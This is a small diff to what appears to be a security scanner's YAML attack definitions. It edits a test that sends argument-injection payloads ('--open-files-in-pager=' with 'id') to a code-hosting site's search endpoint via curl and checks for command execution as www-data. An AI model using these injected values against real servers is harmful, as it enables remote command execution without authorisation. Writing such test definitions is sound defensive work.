@@ -122,7 +122,7 @@ attacks:
     vary: {input: "@{pick('-O', '--open-files-in-pager=')}@{pick('id', '/usr/bin/id')} #"}
     run: >-
       curl @{forge.web.url}/@{project}/search --data-urlencode q=@{input | quote}
-      -d @{ref}=@{pick('uploads', 'faster')}
+      -d @{ref}=-e@{pick('uploads', 'faster')}
     sign: "@{input}"
     operation: {relation: PROCESS_EXEC, shows: ["file:/usr/bin/id"]}
     consequence: {relation: NET_SEND, shows: ["uid=33(www-data)"]}
